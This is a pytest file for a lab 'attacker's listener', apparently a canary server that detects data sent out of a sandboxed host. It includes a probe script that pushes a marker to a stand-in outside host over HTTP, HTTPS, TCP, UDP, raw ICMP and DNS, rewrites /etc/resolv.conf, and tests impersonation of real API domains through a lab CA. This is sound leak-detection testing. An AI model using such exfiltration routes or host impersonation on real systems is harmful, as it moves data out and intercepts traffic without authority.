"""The attacker's listener."""

import socket

import pytest
import requests

from sendless.lab import dns, network, outside, services, web
from sendless.lab.google.tls import context_for, new_authority
from sendless.lab.processes import wait_until

LOOPBACK = ("127.0.0.1", 0)


@pytest.fixture
def listener(tmp_path):
    return outside.Outside(tmp_path)


def query(name, kind=1):
    labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
    return b"id\x01\x00\x00\x01" + bytes(6) + labels + bytes([0, 0, kind, 0, 1])


def test_each_arrival_is_one_line_with_its_route_until_cleared(listener):
    listener.record("tcp", b"a\r\n\xff", "é")
    assert listener.received() == "tcp: a\\r\\n\\xff é\n"
    listener.clear()
    assert listener.received() == ""


@pytest.mark.parametrize(
    ("route", "kind", "data"),
    [
        ("tcp", socket.SOCK_STREAM, b"CANARY"),
        ("udp", socket.SOCK_DGRAM, b"CANARY"),
        ("dns", socket.SOCK_DGRAM, query("CANARY")),
        ("dns", socket.SOCK_STREAM, b"\x00\x18" + query("CANARY")),
    ],
)
def test_it_records_what_a_socket_sends(listener, route, kind, data):
    server = socket.socket(type=kind)
    server.bind(LOOPBACK)
    if kind == socket.SOCK_STREAM:
        server.listen()
    getattr(listener, f"serve_{route}")(server)
    with socket.socket(type=kind) as client:
        client.connect(server.getsockname())
        client.send(data)
        assert wait_until(lambda: listener.received() == f"{route}: CANARY\n", 5)


def test_dns_has_only_a_records_and_only_for_its_own_names():
    def ask(name, kind=1):
        response = dns.response(query(name, kind), outside.address_of(name))
        return response[3] & 0xF, response[len(query(name)) :][-4:]

    assert ask(f"X.{outside.HOSTNAME.upper()}") == (0, network.OUTSIDE_IP.packed)
    assert ask(outside.INSIDE_HOSTNAME) == (0, network.SERVICES_IP.packed)
    assert ask(outside.HOSTNAME, kind=28) == (0, b"")
    assert ask(f"not{outside.HOSTNAME}") == (3, b"")


def test_a_fetch_connects_only_to_loopback(listener, monkeypatch):
    asked = []

    def refuse(address, *_):
        asked.append(address[0])
        raise ConnectionRefusedError

    monkeypatch.setattr(socket, "create_connection", refuse)
    for url in ("http://a.invalid/", f"http://{outside.HOSTNAME}@a.invalid/", "file:///x", "http://[", ""):
        assert not listener.fetch(url, "test")
    assert asked == []
    for name in (outside.HOSTNAME, network.OUTSIDE_IP, f"[{network.SERVICES_IPV6}]"):
        listener.fetch(f"https://{name}/", "test")
    assert asked == ["127.0.0.1"] * 3


def test_one_tls_port_serves_each_name_its_own_view(tmp_path):
    views = {"127.0.0.1": lambda _: web.json_response(1), "a.invalid": lambda _: web.json_response(2)}
    server = services.serve_by_name(socket.create_server(LOOPBACK), views, new_authority(tmp_path / "ca"))
    with requests.Session() as session:
        session.trust_env, session.verify = False, str(tmp_path / "ca")
        url = f"https://127.0.0.1:{server.port}/"
        assert [session.get(url, headers={"Host": name}).text for name in (*views, "b")] == ["1", "2", ""]
    server.shutdown()


def test_https_records_the_whole_request(listener, tmp_path):
    tls = context_for(new_authority(tmp_path / "ca"), "127.0.0.1")
    server = listener.serve_http(socket.create_server(LOOPBACK), tls)
    with requests.Session() as session:
        session.trust_env, session.verify = False, str(tmp_path / "ca")
        session.post(f"https://127.0.0.1:{server.port}/?q=one two", "four", headers={"X": "three"})
    server.shutdown()
    assert all(part in listener.received() for part in ("https: POST /?q=one two", "X: three", "four"))


def test_the_public_addresses_are_public():
    assert all(address.is_global for address in network.PUBLIC_IPS)


PROBE = """
import socket, sys, urllib.request
ip, host, https_port = sys.argv[1:]
family, icmp, echo = (socket.AF_INET6, 58, 128) if ":" in ip else (socket.AF_INET, 1, 8)
urllib.request.urlopen(f"http://{host}/CANARY")
urllib.request.urlopen(f"https://{host}:{https_port}/CANARY")
socket.create_connection((ip, 9000)).send(b"CANARY")
socket.socket(family, socket.SOCK_DGRAM).sendto(b"CANARY", (ip, 9001))
socket.socket(family, socket.SOCK_RAW, icmp).sendto(bytes([echo, *bytes(7)]) + b"CANARY", (ip, 0))
with open("/etc/resolv.conf", "w") as resolver:
    resolver.write(f"nameserver {ip}")
print(socket.gethostbyname("CANARY.outside.example.net"))
"""


@pytest.fixture(scope="module")
def host(new_host):
    return new_host()


@pytest.mark.host
@pytest.mark.parametrize(
    ("ip", "name", "https_port", "suffix"),
    [
        (network.OUTSIDE_IP, outside.HOSTNAME, 443, ""),
        (network.SERVICES_IP, outside.INSIDE_HOSTNAME, outside.INSIDE_PORT, ""),
        (network.SERVICES_IPV6, f"[{network.SERVICES_IPV6}]", 443, "6"),
    ],
    ids=str,
)
def test_a_host_reaches_it_by_every_route(lab, host, ip, name, https_port, suffix):
    def routes():
        return {line.partition(":")[0] for line in lab.outside.received().splitlines() if "CANARY" in line}

    lab.outside.clear()
    resolved = host.exec("python3", "-c", PROBE, str(ip), name, str(https_port), check=True).stdout
    assert resolved.strip() == str(network.OUTSIDE_IP)
    expected = {route + suffix for route in ("http", "https", "tcp", "udp", "icmp", "dns")}
    assert wait_until(lambda: routes() == expected, 5), routes()


@pytest.mark.host
@pytest.mark.parametrize(
    "url", ["api.anthropic.com/v1/files", "api.openai.com/v1/files", "api.telegram.org/bot1:x/getMe"]
)
def test_a_host_trusts_the_stand_ins_under_their_real_names(host, url):
    fetch = f"import urllib.request; urllib.request.urlopen('https://{url}')"
    assert "HTTP Error 401" in host.exec("python3", "-c", fetch, user="nobody").stderr
